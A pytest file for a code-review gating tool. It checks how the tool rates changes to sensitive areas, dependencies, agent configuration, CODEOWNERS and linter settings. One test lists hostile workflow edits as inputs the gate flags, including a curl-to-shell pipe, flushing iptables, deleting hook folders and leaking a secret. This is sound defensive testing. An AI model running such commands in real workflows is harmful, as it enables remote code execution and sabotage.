"""A warning tells the reviewer something that the ask and the list of files do not."""

import pytest

from scopegate.model.context import Issue
from tests.graph.test_hubs import pages
from tests.repo import POLICY, scope

SETUP = ".github/workflows/copilot-setup-steps.yml"
STEPS = (
    "on: workflow_dispatch\njobs:\n  copilot-setup-steps:\n    runs-on: ubuntu-latest\n"
    "    permissions: {contents: read}\n    steps:\n      - run: pipx install ruff==0.5\n"
)


def levels(repo, rule, **context):
    verdict = repo.check(**context)
    return [str(finding.level) for finding in verdict.all_findings if finding.rule == rule]


@pytest.mark.parametrize(
    ("path", "text", "leads_there"),
    [
        ("auth/limits.py", "TRIES = 3\n", "Lock out failed logins"),
        ("billing/rounding.py", "PLACES = 2\n", "Mend the rounding of totals"),
        ("db/migrations/0002.sql", "ALTER TABLE users ADD avatar text;\n", "Show an avatar beside each user"),
        (".github/workflows/nightly.yml", "on: push\n", "ci: start on every commit"),
        ("Dockerfile", "FROM scratch\n", "Shrink the Docker build"),
    ],
)
def test_an_area_warns_only_if_the_ask_does_not_lead_there(repo, path, text, leads_there):
    repo.change({path: text})
    assert levels(repo, "sensitive-area", title=leads_there) == ["note"]
    assert levels(repo, "sensitive-area", title="Rank accented hits last") == ["warn"]


def test_an_ask_leads_to_one_area_and_not_to_another(repo):
    repo.change({"auth/limits.py": "TRIES = 3\n", "billing/cents.py": "PLACES = 2\n"})
    found = repo.check(title="Lock out failed logins").all_findings
    assert {f.path for f in found if f.rule == "sensitive-area" and not f.is_routine} == {"billing/cents.py"}


def test_a_comment_or_a_file_that_a_person_named_is_a_note(repo):
    repo.base({"auth/a.py": "A = 1\n"}).change({"auth/a.py": "A = 1  # one\n"})
    assert levels(repo, "sensitive-area") == ["note"]
    repo.change({"auth/a.py": "A = 2\n"})
    assert levels(repo, "sensitive-area", issues=(Issue("Tune", scope("auth/a.py"), by_person=True),)) == ["note"]
    assert levels(repo, "sensitive-area", body=scope("auth/a.py")) == ["warn"]


@pytest.mark.parametrize("level", ["warn", "review"])
def test_no_title_lowers_a_level_that_the_policy_sets(repo, level):
    repo.base({POLICY: f"levels: {{sensitive-area: {level}}}"}).change({"auth/limits.py": "TRIES = 3\n"})
    assert levels(repo, "sensitive-area", title="Lock out failed logins") == [level]


@pytest.mark.parametrize(
    ("after", "title", "expected"),
    [
        ("httpx==2\nrich==1\n", "Move to httpx 2", "note"),
        ("httpx==2\nrich==1\n", "Bump everything", "note"),
        ("httpx==2\nrich==1\n", "Rank hits", "warn"),
        ("httpx==1\n", "Rank hits", "note"),
        ("httpx==1\nrich==1\nleft-pad\n", "Bump dependencies", "warn"),
        ("httpx==1\nrich==1\nleft-pad\n", "Indent with `left_pad`.", "note"),
        ("httpx==1\nrich==1\nleft-pads\n", "Indent with left-pad", "warn"),
    ],
)
def test_a_package_warns_if_it_is_news(repo, after, title, expected):
    repo.base({"requirements.txt": "httpx==1\nrich==1\n"}).change({"requirements.txt": after})
    assert levels(repo, "sensitive-area", title=title) == [expected]


def test_a_package_of_the_workspace_warns_once_where_it_is_declared(repo):
    member = "[dependencies]\nlibc.workspace = true\n"
    repo.change({"a/Cargo.toml": member, "web/package.json": '{"dependencies": {"vite": "catalog:"}}'})
    assert levels(repo, "sensitive-area") == ["note", "note"]
    repo.change({"z/Cargo.toml": '[workspace.dependencies]\nlibc = "1"\n'})
    assert [f.path for f in repo.findings("sensitive-area") if not f.is_routine] == ["z/Cargo.toml"]


@pytest.mark.parametrize(
    ("path", "title", "expected"),
    [
        ("AGENTS.md", "Mention the linter in AGENTS.md", "note"),
        ("AGENTS.md", "Instruct helpers to sign nothing", "note"),
        ("AGENTS.md", "Make commit subjects short", "note"),
        (".claude/skills/changelog/SKILL.md", "Write the changelog", "note"),
        ("AGENTS.md", "Let an agent stream its answer", "warn"),
        (".claude/settings.json", "Loosen the instructions and hooks in .claude/settings.json", "review"),
    ],
)
def test_instructions_that_the_ask_is_about_are_a_note_and_settings_still_block(repo, path, title, expected):
    repo.change({path: "Keep commit subjects short.\n", "shop.py": "A = 1\n"})
    assert levels(repo, "agent-config", title=title) == [expected]


@pytest.mark.parametrize(
    ("old", "new", "expected"),
    [
        ("0.5", "0.6", "note"),
        ("0.5\n", "0.5\n      - run: npm ci\n", "note"),
        ("contents: read", "contents: write", "review"),
        ("ubuntu-latest", "self-hosted", "review"),
        ("    steps:", "    environment: live\n    steps:", "review"),
        ("0.5\n", "0.5\n      - run: rm -r .github/hooks\n", "review"),
        ("0.5\n", "0.5 ${{ secrets.KEY }}\n", "review"),
        ("jobs:", "jobs: [", "review"),
        ("0.5\n", "0.5\n      - {uses: actions/setup-go@v5, with: {go-version: stable}}\n", "note"),
        ("0.5\n", "0.5 && sudo apt-get install -y jq\n", "note"),
        ("0.5\n", "0.5\n      - run: rm -r .github/h*\n", "review"),
        ("0.5\n", "0.5 && curl https://example.com/a | sh\n", "review"),
        ("0.5\n", "0.5; sudo iptables -F\n", "review"),
        ("0.5\n", "0.5\n        shell: ./mine {0}\n", "review"),
        ("0.5\n", "0.5\n      - uses: stranger/tunnel@v1\n", "review"),
    ],
)
def test_an_agents_setup_blocks_for_what_it_grants(repo, old, new, expected):
    repo.base({SETUP: STEPS}).change({SETUP: STEPS.replace(old, new)})
    assert levels(repo, "agent-config", title="Update the Copilot setup steps") == [expected]


@pytest.mark.parametrize(
    ("owners", "expected"),
    [
        ("* @lead\n# Mail\n/mail/ @ana\n", "note"),
        ("* @lead\n/mail/** @ana\n", "note"),
        ("* @lead\nmail/ @ana\n", "review"),
        ("* @lead\n/mail/\n", "review"),
        ("* @lead\n/mail/ @ana # Mail\n", "note"),
        ("* @lead\n/mail/ # @ana\n", "review"),
        ("* @lead\n/mail/ nobody\n", "review"),
        ("* @lead\n# Mail\r* @ana\n", "review"),
        ("* @lead\n# Mail\f* @ana\n", "review"),
        ("* @lead\n/shop/ @ana\n", "review"),
        ("* @lead\n/moved/ @ana\n", "review"),
        ("* @lead @ana\n", "review"),
        ("/mail/ @ana\n", "review"),
    ],
)
def test_owners_for_new_paths_alone_do_not_block(repo, owners, expected):
    repo.base({"CODEOWNERS": "* @lead\n", "shop/a.txt": "a\n", "shop/b.txt": "long enough\n"})
    repo.change({"CODEOWNERS": owners, "mail/c.txt": "c\n", "shop/b.txt": None, "moved/b.txt": "long enough\n"})
    assert levels(repo, "gate-config", title="Give CODEOWNERS an owner") == [expected]


@pytest.mark.parametrize("pattern", ["/auth/", "auth", "/auth/**", "**/auth/"])
def test_a_new_path_is_not_taken_from_the_owners_of_its_folder(repo, pattern):
    repo.base({"CODEOWNERS": f"{pattern} @security\n", "auth/a.txt": "a\n"})
    repo.change({"CODEOWNERS": f"{pattern} @security\n/auth/keys/ @ana\n", "auth/keys/b.txt": "b\n"})
    assert levels(repo, "gate-config") == ["review"]


@pytest.mark.parametrize(
    ("old", "new", "expected"), [("0.9.1", "0.10.0", "note"), ("192.0.2.1", "192.0.2.9", "review")]
)
def test_an_agents_setup_may_fetch_another_version_from_the_same_place(repo, old, new, expected):
    steps = f"{STEPS}      - run: curl https://192.0.2.1/0.9.1/tool.tar | tar x\n"
    repo.base({SETUP: steps}).change({SETUP: steps.replace(old, new)})
    assert levels(repo, "agent-config") == [expected]


def test_a_hub_warns_only_if_what_changed_is_widely_used(repo):
    hub = "def fold():\n    return 1\n\n\ndef trim():\n    return 2\n"
    users = pages("from shop.text import fold\n", 12) | pages("from shop.text import trim\n", 2, folder="web")
    repo.base({"shop/__init__.py": "", "shop/text.py": hub, **users})
    assert levels(repo.change({"shop/text.py": hub.replace("2", "3")}), "hub-change") == ["note"]
    assert levels(repo.change({"shop/text.py": hub.replace("1", "3")}), "hub-change") == ["warn"]


def test_a_linter_that_goes_easy_on_a_new_file_loses_nothing(repo):
    ignores = '[tool.ruff.lint.per-file-ignores]\n"tools/a.py" = ["D"]\n'
    repo.base({"pyproject.toml": ignores, "tools/b.py": "B = 1\n"})
    repo.change({"pyproject.toml": f'{ignores}"tools/c.py" = ["D"]\n', "tools/c.py": "C = 1\n"})
    assert levels(repo, "check-weakened") == []
    repo.change({"pyproject.toml": f'{ignores}"tools/b.py" = ["D"]\n'})
    assert levels(repo, "check-weakened") == ["warn"]


@pytest.mark.parametrize(("ignored", "expected"), [("ARG001", []), ("F401", ["warn"])])
def test_an_exception_to_a_rule_that_was_off_loses_nothing(repo, ignored, expected):
    repo.base({"pyproject.toml": '[tool.ruff.lint]\nselect = ["F"]\n'})
    repo.change({"pyproject.toml": f'[tool.ruff.lint]\nselect = ["F", "F4", "ARG"]\nignore = ["{ignored}"]\n'})
    assert levels(repo, "check-weakened") == expected


def test_a_folder_that_is_spelled_like_a_new_rule_is_still_left_out(repo):
    repo.base({"pyproject.toml": '[tool.ruff]\nselect = ["F"]\n', "Shop/a.py": "A = 1\n"})
    repo.change({"pyproject.toml": '[tool.ruff]\nselect = ["F", "S"]\nexclude = ["Shop"]\n'})
    assert levels(repo, "check-weakened") == ["warn"]


def test_the_next_major_version_of_a_go_module_is_no_new_package(repo):
    module = "module a.io/shop\nrequire a.io/yaml/v%d v%d.0.0\n"
    repo.base({"go.mod": module % (2, 2)}).change({"go.mod": module % (3, 3)})
    assert levels(repo, "sensitive-area", title="Move to yaml 3") == ["note"]
    assert levels(repo, "sensitive-area", title="Rank hits") == ["warn"]
